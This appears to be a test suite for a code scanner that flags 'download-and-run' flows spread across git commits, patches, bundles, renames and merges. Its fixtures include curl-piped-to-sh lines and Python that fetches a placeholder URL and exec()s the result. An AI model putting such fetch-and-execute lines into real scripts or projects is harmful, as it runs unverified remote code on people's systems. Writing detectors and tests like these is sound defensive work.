import { join } from 'node:path';
import fc from 'fast-check';
import { describe, expect, test } from 'vitest';
import { scan } from '../../../../src/library/library.ts';
import { type Files, scratch, scratchRepository } from '../../../support/scratch.ts';

const SITE = 'https://setup.example.com/a';
const GAP = '\n'.repeat(12);
const program = (middle: string, last = '') =>
  `import urllib.request\nbody = urllib.request.urlopen("${SITE}").read()\ncode = "1"\n${GAP}${middle}\n${GAP}exec(code)\n${last}`;
const SOURCE = `import urllib.request\ndef get():\n    return urllib.request.urlopen("${SITE}").read()\n`;
const SINK = 'from a import get\nexec(get())\n';
const padding = (text: string) => Object.fromEntries(Array.from({ length: 50 }, (_, at) => [`p${at}.py`, text]));

type Form = 'range' | 'patch' | 'folder of patches' | 'bundle';
type Step = Files | ((repository: ReturnType<typeof scratchRepository>) => void);

/** The blocking findings of these commits. A patch and a bundle are read in a checkout that has only their base. */
async function blocked(form: Form, first: Files, steps: Step[], hasBase = true) {
  const repository = scratchRepository({ 'README.md': 'Example\n', ...first });
  const { directory, git, commit, base } = repository;
  for (const step of steps) typeof step === 'function' ? step(repository) : commit(step);
  const cwd = hasBase ? directory : scratch();
  const file = join(scratch(), `change.${form}`);
  if (form === 'patch') git('format-patch', `--output=${file}`, base);
  if (form === 'folder of patches') git('format-patch', `--output-directory=${file}`, base);
  if (form === 'bundle') git('bundle', 'create', file, `${base}..main`);
  if (form !== 'range') {
    git('reset', '--hard', base);
    git('reflog', 'expire', '--expire=now', '--all');
    git('prune');
  }
  const input = form === 'range' ? { git: `${base}..HEAD` } : { paths: [file] };
  const { findings, unexamined } = await scan({ ...input, cwd, env: { PATH: process.env.PATH } });
  expect(unexamined).toEqual([]);
  return findings.flatMap(({ confidence, rule, path }) => (confidence === 'certain' ? `${rule} ${path}` : []));
}

describe.each<Form>(['range', 'patch', 'folder of patches', 'bundle'])('in a %s', (form) => {
  test('a line that joins a flow is found behind any number of other edits', async () => {
    const edits = { ...padding('x = 1\ny = x\n'), 'z.py': program('code = body') };
    expect(await blocked(form, { ...padding('x = 1\n'), 'z.py': program('') }, [edits])).toEqual([
      'patch/download-and-run z.py',
    ]);
  });

  test('and when later commits edit its file again', async () => {
    const commits = [program('code = body'), program('code = body', 'a = 1\n'), program('code = body')];
    const found = await blocked(
      form,
      { 'z.py': program('') },
      commits.map((text) => ({ 'z.py': text })),
    );
    expect(found).toEqual(['patch/download-and-run z.py']);
  });

  test('a flow is followed between the files of different commits, in either order', async () => {
    const commits = [{ 'a.py': SOURCE }, { 'other.md': 'Notes\n' }, { 'b.py': SINK }];
    expect(await blocked(form, {}, commits)).toEqual(['patch/download-and-run b.py']);
    expect(await blocked(form, {}, commits.toReversed())).toEqual(['patch/download-and-run b.py']);
  });

  test('a flow that one commit adds is reported, though the next removes it', async () => {
    const commits = [{ 'a.sh': `make\ncurl -s ${SITE} | sh\n` }, { 'a.sh': 'make\nmake test\n' }];
    expect(await blocked(form, { 'a.sh': 'make\n' }, commits)).toEqual(['patch/download-and-run a.sh']);
  });

  test('so is one that several commits build up', async () => {
    const [fetched, run] = [`make\ncurl -o a.sh ${SITE}\n${GAP}`, 'sh a.sh\n'];
    for (const last of ['make\n', null]) {
      const commits = [{ 'b.sh': fetched }, { 'b.sh': fetched + run }, { 'b.sh': last }];
      expect(await blocked(form, { 'b.sh': 'make\n' }, commits)).toEqual(['patch/download-and-run b.sh']);
    }
  });

  test('a commit that only removes a line can make a flow', async () => {
    const script = (check: string) => ({ 'a.sh': `curl -o b.sh ${SITE}\n${check}${GAP}sh b.sh\n` });
    const found = await blocked(form, script('echo "$SUM  b.sh" | sha256sum -c\n'), [script('')]);
    expect(found).toEqual(['patch/download-and-run a.sh']);
  });

  test('a file is followed through a rename', async () => {
    const moved = [{ 'old.py': SOURCE }, { 'old.py': null, 'a.py': SOURCE }, { 'b.py': SINK }];
    expect(await blocked(form, {}, moved)).toEqual(['patch/download-and-run b.py']);
    const edited = [{ 'y.py': program('text = body') }, { 'y.py': null, 'z.py': program('text = body') }];
    const commits = [...edited, { 'z.py': program('text = body\ncode = text') }];
    expect(await blocked(form, { 'y.py': program('') }, commits)).toEqual(['patch/download-and-run z.py']);
  });

  test('and joins no other once it is deleted or renamed away', async () => {
    for (const gone of [{ 'a.py': null }, { 'a.py': null, 'c.py': SOURCE }]) {
      const commits = [{ 'a.py': SOURCE }, gone, { 'a.py': 'def get():\n    return "1"\n' }, { 'b.py': SINK }];
      expect(await blocked(form, {}, commits)).toEqual([]);
    }
  });

  test('a flow between two new files is found when both are edited later', async () => {
    const commits = [{ 'a.py': SOURCE }, { 'b.py': SINK }, { 'a.py': `${SOURCE}x = 1\n`, 'b.py': `${SINK}y = 1\n` }];
    expect(await blocked(form, {}, commits)).toEqual(['patch/download-and-run b.py']);
  });

  test('a merge can put a flow together', async () => {
    const halves = (read: string, run: string) => ({ 'z.py': `a = 1\n${read}\nb = 1${GAP}c = 1\n${run}\nd = 1\n` });
    const merge: Step = ({ git, commit, base }) => {
      git('switch', '-qc', 'side', base);
      commit(halves('', 'exec(body)'));
      git('switch', '-q', 'main');
      git('merge', '-q', '--no-edit', 'side');
    };
    const steps = [halves(`body = urlopen("${SITE}").read()`, ''), merge];
    // Separate files may be alternatives.
    const expected = form === 'folder of patches' ? [] : ['patch/download-and-run z.py'];
    expect(await blocked(form, halves('', ''), steps)).toEqual(expected);
  });

  test('an old flow is not new because commits edit its file', async () => {
    const commits = ['a = 1\n', 'a = 1\nb = 2\n'].map((last) => ({ 'z.py': program('code = body', last) }));
    expect(await blocked(form, { 'z.py': program('code = body') }, commits)).toEqual([]);
  });

  test('nor is one that moves to a file which is edited later', async () => {
    const line = `curl -s ${SITE} | sh\n`;
    for (const emptied of ['make\nmake check\n', 'make\n', null]) {
      const commits = [{ 'a.sh': emptied, 'b.sh': line }, { 'b.sh': `${line}make test\n` }];
      expect(await blocked(form, { 'a.sh': `${'make\n'.repeat(emptied ? 1 : 40)}${line}` }, commits)).toEqual([]);
    }
  });
});

test('however the lines of a flow are dealt into commits, it blocks', async () => {
  const lines = [`body = urlopen("${SITE}").read()`, 'text = body', 'code = text', 'exec(code)', 'print("done")'];
  const turns = fc.array(fc.integer({ min: 0, max: 3 }), { minLength: lines.length, maxLength: lines.length });
  await fc.assert(
    fc.asyncProperty(turns, fc.constantFrom<Form>('range', 'patch'), async (turnOf, form) => {
      const after = (turn: number) => ({
        'a.py': lines.map((line, at) => `# ${at}${GAP}${turnOf[at] <= turn ? line : ''}\n`).join(''),
      });
      const commits = [...new Set(turnOf)].sort().map(after);
      expect(await blocked(form, after(-1), commits)).toContain('patch/download-and-run a.py');
    }),
    { numRuns: 12 },
  );
});

test('no number of commits parts the files of a flow', async () => {
  const filler = Array.from({ length: 260 }, (_, at) => ({ 'n.py': `x = ${at}\n` }));
  const mails = await blocked('patch', {}, [{ 'a.py': SOURCE }, ...filler, { 'b.py': SINK }]);
  expect(mails).toEqual(['patch/download-and-run b.py']);
});

test('without its base, a flow is followed through the hunks of successive commits', async () => {
  const file = (read: string, run: string) => ({ 'z.py': `a = 1\n${read}\nb = 1${GAP}c = 1\n${run}\nd = 1\n` });
  const [read, run] = [`body = urlopen("${SITE}").read()`, 'exec(body)'];
  const found = (...commits: Files[]) => blocked('patch', file('', ''), commits, false);
  expect(await found(file('', run), file(read, run))).toEqual(['patch/download-and-run z.py']);
  expect(await found(file(read, ''), file('body = "1"', run))).toEqual([]);
});

test.each<[string, Files, Files]>([
  ['overwrites the value', { 'z.py': program('code = body') }, { 'z.py': program('').replace('"1"', 'body = "1"') }],
  ['deletes the file', { 'z.py': program('code = body') }, { 'z.py': null }],
  ['edits one of its two files', { 'a.py': SOURCE, 'b.py': SINK }, { 'a.py': 'def get():\n    return "2"\n' }],
])('a harmful patch is not hidden by another branch that %s', async (_, harmful, other) => {
  const first = { 'z.py': program(''), 'a.py': 'def get():\n    return "1"\n', 'b.py': 'from a import get\n' };
  const { directory: cwd, git, commit, base } = scratchRepository(first);
  const paths = [harmful, other].map((files) => {
    const file = join(scratch(), 'change.patch');
    commit(files);
    git('format-patch', `--output=${file}`, base);
    git('reset', '--hard', base);
    return file;
  });
  for (const order of [paths, paths.toReversed()]) {
    const { findings } = await scan({ paths: order, cwd, env: { PATH: process.env.PATH } });
    expect(findings).toMatchObject([{ confidence: 'certain', file: paths[0], commit: expect.any(String) }]);
  }
});
